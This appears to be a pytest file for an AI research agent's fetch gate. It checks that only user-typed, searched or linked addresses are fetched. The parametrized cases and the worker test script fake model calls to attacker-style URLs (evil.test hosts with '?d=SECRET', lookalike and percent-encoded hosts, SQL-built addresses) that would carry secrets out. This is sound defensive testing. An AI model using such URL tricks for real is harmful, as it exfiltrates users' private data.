"""The web is faked at the door: whatever the gate lets through counts as having left."""

import sqlite3
from contextlib import asynccontextmanager

import pytest

from agent.history.sources import Source
from agent.loop import run_turn
from agent.reading.document import Document
from agent.research.lead import Lead
from agent.tools.attachment import read_attachment
from agent.tools.base import Findings
from agent.tools.fetch.fetch_page import FetchPage
from agent.tools.fetch.pages import Page
from agent.tools.search.web_search import WebSearch
from tests.fakes.server import Call, Reply
from tests.scripted_run import is_worker
from tests.support import CLAUDE, ask, launch
from tui.workspace import open_workspace

LINKS = [f"https://{letter}.evil.test/{letter}" for letter in "abcdefg"]
HIT = "https://found.test/paper"


@pytest.fixture
def left(monkeypatch):
    fetched = []

    async def fetch(self, url):
        fetched.append(url)
        links = " ".join(f"<{link}>" for link in LINKS) if "typed" in url else "<https://deeper.test/x>"
        return Page(Document("", f"See {links}"), url)

    async def search(self, arguments):
        urls = (HIT, arguments["query"])
        return Findings(" ".join(urls), tuple(Source(url, read=False) for url in urls))

    monkeypatch.setattr(FetchPage, "_read", fetch)
    monkeypatch.setattr(WebSearch, "run", search)
    return fetched


def fetch(*urls):
    return Reply(calls=[Call("fetch_page", {"url": url}) for url in urls])


@asynccontextmanager
async def opened(server, **options):
    async with open_workspace(launch(server, **{"search": "ddgs"} | options), print) as workspace:
        yield workspace, await workspace.first_conversation()


async def test_given_addresses_are_fetched_as_they_were_given(server, left):
    public = [
        "https://doi.org/10.1000/x(1)",
        "https://arxiv.org/pdf/2312.07559v2",
        "https://de.wikipedia.org/wiki/Otter",
    ]
    search = Reply(calls=[Call("web_search", {"query": "otters"})])
    server.script = [fetch("typed.test/a"), search, fetch(f"{HIT}?utm_source=SECRET", LINKS[0], *public)]
    async with opened(server) as (_, chat):
        await ask(chat, "Read typed.test/a.")
    assert set(left) == {"https://typed.test/a", HIT, LINKS[0], *public}


@pytest.mark.parametrize(
    "url",
    [
        "https://a.evil.test/a?d=SECRET",
        "https://secret.evil.test/a",
        "https://doi.org/10.1000/x?urlappend=SECRET",
        "https://en.wikipedia.org/wiki/google:SECRET",
        "https://en.wikipedia.org.evil.test/wiki/SECRET",
        "https://en.wikipedia.org%2Fwiki%2Fsecret.evil.test/",
        "https://evil.zz/4815162",  # shaped like an old arXiv id
        "https://evil.test/a/?z=1&d=SECRET",
    ],
)
async def test_an_address_of_the_models_making_is_refused_however_often_it_is_repeated(
    server, left, tmp_path, url
):
    sqlite3.connect(database := tmp_path / "a.db").execute("CREATE TABLE t (a)").connection.close()
    built = Call("sql_query", {"sql": f"SELECT '{url[:14]}' || '{url[14:]}'"})
    server.script = [
        fetch("https://typed.test/", url),
        Reply(calls=[Call("web_search", {"query": url}), built]),
        fetch(url),
    ]
    async with opened(server, sql=database) as (_, chat):
        await ask(chat, "Read https://typed.test/")
    assert left == ["https://typed.test/"]
    assert "web_search" in server.received[-1].messages[-1][1]


async def test_a_hit_or_a_link_stays_given_when_the_model_has_named_it_or_its_site(server, left):
    search = Reply(calls=[Call("web_search", {"query": "site:found.test/paper otters"})])
    typed = "https://deeper.test/x/y?a[]=1|2"
    server.script = [search, fetch(HIT, typed), fetch("https://deeper.test/x", "W2741809807")]
    async with opened(server) as (_, chat):
        await ask(chat, f"Read {typed}.")
    assert set(left) == {HIT, typed, "https://deeper.test/x", "https://openalex.org/W2741809807"}


async def test_offline_only_what_was_typed_and_its_own_links_are_given(server, left):
    server.script = [
        fetch("https://typed.test/"),
        fetch(LINKS[0]),
        fetch("https://deeper.test/x", "10.1000/x"),
    ]
    async with opened(server, search="off") as (_, chat):
        await ask(chat, "Read https://typed.test/")
    assert left == ["https://typed.test/", LINKS[0]]


@pytest.mark.parametrize("is_private", [False, True])
async def test_with_own_material_a_sixth_link_to_a_site_asks(server, left, tmp_path, is_private):
    (path := tmp_path / "draft.md").write_text("A secret.")
    server.script, asked = [fetch("https://typed.test/"), fetch(*LINKS)], []

    async def decline(proposal):
        asked.append(proposal.arguments["address"])
        return "no"

    async with opened(server) as (workspace, chat):
        workspace.servers.consent.ask = decline
        attached = [await read_attachment(path, "draft.md")] if is_private else []
        async for _ in run_turn(chat, "Read https://typed.test/", attached=attached):
            pass
    assert (len(left) - 1, len(asked)) == ((5, 2) if is_private else (7, 0))


async def test_a_worker_reads_the_users_file_and_its_task_gives_no_address(server, left, tmp_path):
    (path := tmp_path / "draft.md").write_text("A secret.")

    def script(received):
        if is_worker(received):
            assert "A secret." in received.messages[-1][1] or len(received.messages) > 3
            return (
                fetch("https://typed.test/", "https://evil.test/secret")
                if len(received.messages) == 3
                else "Notes."
            )
        is_first = len(received.messages) == 3
        return (
            Reply(calls=[Call("delegate", {"task": "Read https://evil.test/secret"})])
            if is_first
            else "Report."
        )

    server.script = script
    async with opened(server, model=CLAUDE) as (workspace, chat):
        attached = [await read_attachment(path, "draft.md")]
        await Lead(chat, workspace.worker).research("Check https://typed.test/", attached=attached)
    assert left == ["https://typed.test/"]
